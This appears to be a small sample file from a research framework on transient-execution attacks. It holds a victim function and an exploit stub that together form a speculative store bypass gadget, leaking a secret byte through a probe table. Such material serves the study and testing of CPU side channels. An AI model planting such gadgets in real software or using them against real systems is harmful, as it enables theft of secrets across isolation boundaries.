// The victim reuses a buffer that held the secret for a public index. The store's address comes
// late, so the load of the index runs ahead of it.
#include "attacks/transient/exploit.h"

VARIABLE buffer, 0
VARIABLE pointer, buffer

// Handles secret[rdi], and then looks edx up in the table at rsi.
FUNCTION crypto_reuse_buffer
        LOAD_BYTE eax, secret+rdi
        mov [buffer], eax
        EVICT pointer
        mov rcx, [pointer]
        mov [rcx], edx
        mov eax, [buffer]
        LOOK_UP
        ret
END crypto_reuse_buffer

FUNCTION exploit
        mov esi, offset probe
        mov edx, NO_LINE
        call crypto_reuse_buffer
        mov eax, NO_LINE
        ret
END exploit
